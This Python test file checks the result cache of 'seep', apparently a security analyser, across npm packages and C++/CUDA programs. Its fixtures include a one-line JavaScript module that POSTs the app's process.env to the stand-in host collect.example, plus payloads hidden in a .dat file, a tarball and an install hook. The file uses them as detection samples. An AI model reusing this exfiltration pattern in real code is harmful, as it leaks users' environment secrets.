"""The cache: what is reused, what makes it stale, and what cannot harm it."""

import os
import re
import shutil
import subprocess
import time
import unittest

from project import ENVIRONMENT, IS_SANITIZED, SEEP, SENDS_JS, ProjectTest, manifest, tarred, upload

FORMATS = ("text", "json", "jsonl", "sarif", "gitlab", "html")
WIPES = '#include <size.h>\n' + upload(before_release="cudaMemset(buffer, 0, SIZE);")
POSTS = "module.exports = body => fetch('https://collect.example/', {method: 'POST', body});\n"
KEEPS = "module.exports = body => body;".ljust(len(POSTS))


class CacheTest(ProjectTest):
    def setUp(self):
        super().setUp()
        self.results = self.folder / "cache/seep/results"
        self.environment = {**ENVIRONMENT, "XDG_CACHE_HOME": str(self.folder / "cache")}

    def check(self, *arguments, **environment):
        """The output, and how many programs and packages were not analysed again."""
        time.sleep(0.02)  # What changed in the tick in which seep starts is not kept.
        result = self.seep("check", "tree", "--stats", *arguments, env={**self.environment, **environment})
        return result.stdout, int(re.search(r"^from the cache: (\d+)", result.stderr, re.MULTILINE)[1])

    def found(self, *arguments, **environment):
        """The rules that are found, and the same count."""
        output, reused = self.check(*arguments, **environment)
        self.assertNotIn("not analysed", output.lower())
        return re.findall(r"^(?:error|warning)\[([a-z-]+)\]", output, re.MULTILINE), reused


class PackageTest(CacheTest):
    def setUp(self):
        super().setUp()
        self.write_all({"app/package.json": manifest("app"), "app/index.js": "require('out')(process.env);\n",
                        "node_modules/out/package.json": manifest("out"), "node_modules/out/index.js": POSTS,
                        "other/package.json": manifest("other"), "other/index.js": "exports.one = 1;\n"}, "tree")

    def test_every_format_is_the_same(self):
        self.write_all({"a.tgz": tarred({"package/index.js": SENDS_JS}), "other/broken.js": "let (;\n",
                        "other/run.js": "require('./hidden.dat');\n", "other/hidden.dat": SENDS_JS,
                        "crate/Cargo.toml": '[package]\nname = "c"\n', "crate/src/lib.rs": "mod a;\npub fn g() {}\n",
                        "crate/src/a.rs": "pub fn f() { super::g(); }\n"}, "tree")
        self.assertEqual(self.check()[1], 0)
        self.check("--untrusted")
        for arguments in [["--untrusted"]] + [["--format", name] for name in FORMATS]:
            expected = self.check(*arguments, "--no-cache")[0], 5
            # First from the reports of single packages, and then from that of the whole check.
            (self.folder / "tree/other/index.js").touch()
            self.assertEqual([self.check(*arguments) for _ in range(2)], [expected] * 2)

    def test_options_and_comments_that_only_filter(self):
        self.assertEqual(self.found()[0], ["exfiltration"])
        self.assertEqual(self.found("--ignore", "exfiltration"), ([], 3))
        self.assertEqual(self.found("--exclude", "app"), ([], 2))
        self.write("tree/app/index.js", "require('out')(process.env); // seep: ignore[exfiltration]\n")
        self.assertEqual([self.found() for _ in range(2)], [([], 2), ([], 3)])

    def test_an_edit_costs_the_packages_that_it_reaches(self):
        self.assertEqual(self.found(), (["exfiltration"], 0))
        self.write("tree/other/README.md", "Not code.\n")
        self.assertEqual(self.found(), (["exfiltration"], 3))
        path = self.folder / "tree/node_modules/out/index.js"
        before = path.stat()
        path.write_text(KEEPS)
        os.utime(path, ns=(before.st_atime_ns, before.st_mtime_ns))
        self.assertEqual((path.stat().st_size, self.found()), (before.st_size, ([], 1)))

    def test_an_import_that_leads_elsewhere(self):
        self.check()
        self.write_all({"package.json": manifest("out"), "index.js": KEEPS}, "tree/app/node_modules/out")
        self.assertEqual(self.found(), ([], 2))
        shutil.rmtree(self.folder / "tree/app/node_modules")
        self.write("tree/node_modules/out/quiet.js", KEEPS)
        self.assertEqual(self.found()[0], ["exfiltration"])
        self.write("tree/node_modules/out/package.json", manifest("out", main="quiet.js"))
        self.assertEqual(self.found(), ([], 2))

    def test_scripts_and_files_that_appear(self):
        self.write("tree/app/index.js", "")
        self.check()
        self.write("tree/other/package.json", manifest("other", scripts={"install": "node step.txt"}))
        self.assertEqual(self.found(), ([], 2))
        self.write("tree/other/step.txt", SENDS_JS)
        self.assertEqual(self.found(), (["exfiltration"], 2))
        self.write("tree/other/step.txt", " " * len(SENDS_JS))
        self.assertEqual(self.found(), ([], 2))

    def test_configuration_and_trust_are_in_the_key(self):
        self.check()
        self.assertEqual(self.check("--untrusted")[1], 1)
        self.write("tree/seep.yaml", "version: 1\n")
        self.assertEqual(self.check()[1], 0)

    def test_a_fresh_checkout_is_known_by_content(self):
        first, _ = self.check()
        shutil.copytree(self.folder / "tree", self.folder / "copy", copy_function=shutil.copyfile)
        shutil.rmtree(self.folder / "tree")
        (self.folder / "copy").rename(self.folder / "tree")
        self.assertEqual(self.check(), (first, 3))

    def test_damaged_entries_are_made_again(self):
        first, _ = self.check()
        entries = sorted(self.results.iterdir())
        contents = [entry.read_bytes() for entry in entries]
        for damage in (lambda data, other: data[:-1], lambda data, other: b"", lambda data, other: other,
                       lambda data, other: data[:-1] + bytes([data[-1] ^ 1])):
            for index, entry in enumerate(entries):
                entry.write_bytes(damage(contents[index], contents[index - 1]))
            self.assertEqual(self.check(), (first, 0))
        self.assertEqual(self.check(), (first, 3))

    @unittest.skipIf(IS_SANITIZED, "there is no limit on memory")
    def test_a_limit_is_not_kept(self):
        self.write("tree/other/large.js", "a = [" + "[1]," * 40000 + "];\n")
        self.assertIn("large.js", self.check("--max-memory", "8")[0])
        self.assertEqual(self.found()[0], ["exfiltration"])

    def test_runs_at_once_and_killed(self):
        expected, _ = self.check("--no-cache")
        runs = [subprocess.Popen([SEEP, "check", "tree"], cwd=self.folder, env=self.environment, encoding="utf-8",
                                 stdout=subprocess.PIPE) for _ in range(4)]
        while runs[0].poll() is None and not any(self.results.glob("*")):
            time.sleep(0.001)
        runs[0].kill()
        self.assertEqual([run.communicate()[0] for run in runs][1:], [expected] * 3)
        self.assertEqual(self.check(), (expected, 3))

    def test_size_is_bounded(self):
        self.check()
        for index in range(300):
            self.write(f"cache/seep/results/old{index}", "x" * 4096)
            os.utime(self.results / f"old{index}", (index, index))
        self.write_all({f"p{index}/{name}": text for index in range(20)
                        for name, text in (("package.json", manifest(f"p{index}")), ("index.js", ""))}, "tree")
        self.check(SEEP_CACHE_MB="1")
        self.assertLessEqual(sum(max(entry.stat().st_size, entry.stat().st_blocks * 512)
                                 for entry in self.results.iterdir()), 1 << 20)
        self.assertFalse((self.results / "old0").exists())
        self.assertEqual(self.check()[1], 23)

    def test_a_cache_that_came_with_the_code_is_not_read(self):
        self.check()
        (self.folder / "cache").rename(self.folder / "tree/cache")
        (self.folder / "cache").symlink_to("tree/cache")
        self.assertEqual(self.check()[1], 0)
        self.assertEqual(self.check(XDG_CACHE_HOME=str(self.folder / "tree/cache"))[1], 0)


class ProgramTest(CacheTest):
    def test_every_format_and_the_fix_are_the_same(self):
        self.write("tree/a.cpp", upload(before_release="cudaMemset(buffer, 0, 8);"))
        self.assertEqual(self.found(), (["residue-buffer"], 0))
        sarif, _ = self.check("--format", "sarif", "--no-cache")
        self.assertIn('"fixes"', sarif)
        self.assertEqual([self.check("--format", "sarif") for _ in range(2)], [(sarif, 1)] * 2)
        for name in ("json", "html"):
            self.assertEqual(self.check("--format", name), (self.check("--format", name, "--no-cache")[0], 1))
        cold, warm = (self.seep("fix", "--diff", "tree", *more, env=self.environment) for more in (["--no-cache"], []))
        self.assertIn("+", cold.stdout)
        self.assertEqual((warm.stdout, warm.stderr, warm.returncode), (cold.stdout, cold.stderr, cold.returncode))

    def test_an_edit_costs_one_program(self):
        for name in "ab":
            self.write(f"tree/{name}.cpp", upload(function=name) + f'int main(int, char **words) {{ {name}(*words); }}')
        self.assertEqual(self.found(), (["residue-buffer"] * 2, 0))
        self.write("tree/b.cpp", upload("password /* seep: public */", "b") + "int main() { b(0); }\n")
        self.assertEqual(self.found(), (["residue-buffer"], 1))
        self.assertEqual(self.found("--secrets", "declared"), ([], 0))

    def test_headers_that_change_or_shadow(self):
        """The headers lie outside the tree, where only the compiler finds them."""
        self.write_all({"tree/a.cpp": WIPES, "late/size.h": "#include <inner/size.h>\n",
                        "late/inner/size.h": "#define SIZE 32\n"})
        flags = ("--", "-isystem", "early", "-isystem", "late")
        self.assertEqual([self.found(*flags) for _ in range(2)], [([], 0), ([], 1)])
        self.write("late/inner/size.h", "#define SIZE 16\n")
        self.assertEqual(self.found(*flags), (["residue-buffer"], 0))
        self.write("early/inner/size.h", '#if __has_include("short.h")\n#define SIZE 8\n#else\n#define SIZE 32\n#endif')
        self.assertEqual(self.found(*flags), ([], 0))
        self.write("early/unrelated.h", "")
        self.assertEqual(self.found(*flags), ([], 1))
        self.write("early/inner/short.h", "")
        self.assertEqual(self.found(*flags), (["residue-buffer"], 0))
        (self.folder / "early/inner/short.h").unlink()
        self.assertEqual(self.found(*flags)[0], [])

    def test_precompiled_headers_follow_the_search_path(self):
        self.write("tree/a.cu", "#ifndef SIZE\n#define SIZE 8\n#endif\n" + WIPES.replace("#include <size.h>", ""))
        folder = self.write("searched/unrelated.h", "").parent
        self.assertEqual(self.found(CPATH=str(folder)), (["residue-buffer"], 0))
        self.write("searched/math.h", "#include_next <math.h>\n#define SIZE 32\n")
        self.assertEqual(self.found(CPATH=str(folder)), ([], 0))

    def test_a_link_that_leads_to_another_header(self):
        self.write_all({"tree/a.cpp": WIPES, "all.h": "#define SIZE 32\n", "half.h": "#define SIZE 16\n"})
        link = self.write("include/size.h", "")
        for target, expected in (("all.h", []), ("half.h", ["residue-buffer"])):
            link.unlink()
            link.symlink_to(self.folder / target)
            self.assertEqual(self.found("--", "-isystem", "include"), (expected, 0))
